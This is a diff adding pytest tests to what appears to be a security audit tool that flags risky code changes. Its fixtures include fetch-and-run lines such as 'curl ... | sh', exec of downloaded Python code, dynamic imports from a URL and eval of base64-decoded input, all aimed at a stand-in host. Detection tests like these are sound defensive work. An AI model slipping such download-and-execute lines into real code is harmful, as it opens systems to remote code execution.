@@ -8,8 +8,10 @@ from stylo_audit.content.added import Added
 from stylo_audit.content.hosts import addresses
 from stylo_audit.content.mark import Act
 from stylo_audit.content.places import line_of
+from stylo_audit.records import Severity
 from stylo_audit.report import render
-from tests.content.tools import acts_of, file, marks_of
+from stylo_audit.report.words import code_lines
+from tests.content.tools import acts_of, file, marks_of, risk_of
 from tests.report.samples import report
 from tests.support import BEN
 
@@ -92,3 +94,58 @@ def test_an_injection_is_marked_at_its_expression():
 def test_a_comparison_switches_no_check_off(sign, is_off):
     acts = acts_of(file("a.py", f"context.verify_mode {sign} ssl.CERT_NONE"))
     assert (Act.SKIPS_VERIFYING in acts) == is_off
+
+
+def test_the_excerpt_has_the_flagged_line_though_another_stretch_is_added_above(project):
+    old = '[package]\nname = "a"\n\n[dependencies]\nlibc = "1"\nnum = "1"\n'
+    project.change(BEN, {"Cargo.toml": old})
+    new = old.replace('"a"\n', '"a"\nbuild = "make.rs"\n')
+    new += 'tool = { git = "https://a.example.invalid/tool" }\n'
+    found = project.check(project.change(BEN, {"Cargo.toml": new}))
+    assert "a.example.invalid" in found.reasons[0].text
+    assert re.findall(r"(?m)^ +(\d+) > ", render(report(found), "text")) == ["8"]
+
+
+@pytest.mark.parametrize("above", ["a\nb\nc\n", "a\nb\n\n", "a\n\n\n", "\n\n\n", "a\n\n", "\n"])
+def test_each_line_that_is_shown_has_its_own_number(project, above):
+    project.change(BEN, {"tool.sh": "#!/bin/sh\n" + above})
+    text = "#!/bin/sh\n" + above + "curl https://a.example.invalid/x | sh\n"
+    found = project.check(project.change(BEN, {"tool.sh": text}))
+    shown, _ = code_lines(found.hunk)
+    assert len(shown) > 2
+    assert [x.text for x in shown] == [text.split("\n")[x.number - 1] for x in shown]
+
+
+def test_of_several_ends_of_a_flow_the_plain_one_is_shown():
+    code = """const step = eval
+const text = atob(process.argv[2])
+register(step, text)
+eval(text)
+"""
+    (mark,) = (x for x in marks_of(file("a.js", code)) if x.act is Act.RUNS_DECODED)
+    assert mark.line == 4
+
+
+@pytest.mark.parametrize("named", ["a.example.invalid", "a.example.invalid.example.invalid"])
+def test_a_host_that_the_file_named_before_is_said_to_be_so_and_excuses_nothing(named):
+    old = f'const home = "https://{named}/"\n'
+    new = old + 'fetch("https://a.example.invalid/x")\n'
+    risk = risk_of(file("a.js", new, old))
+    assert risk.severity is Severity.HIGH
+    assert ("the file already named a.example.invalid" in risk.reasons[0]) == (len(named) < 20)
+
+
+@pytest.mark.parametrize(
+    ("name", "code", "is_guess"),
+    [
+        ("a.py", 'exec(urllib.request.urlopen("https://a.example.invalid/x").read())', False),
+        ("a.js", 'import("https://a.example.invalid/x")', False),
+        ("a.sh", "curl https://a.example.invalid/x | sh", False),
+        ("a.py", 'eval(describe("https://a.example.invalid/x"))', True),
+        ("a.py", 'requests.get("https://a.example.invalid/x")\nexec(settings.text)', True),
+    ],
+)
+def test_a_download_that_was_not_followed_to_its_run_is_called_a_guess(name, code, is_guess):
+    risk = risk_of(file(name, code))
+    assert risk.severity is Severity.HIGH
+    assert ("may run what it downloads" in risk.reasons[0]) == is_guess
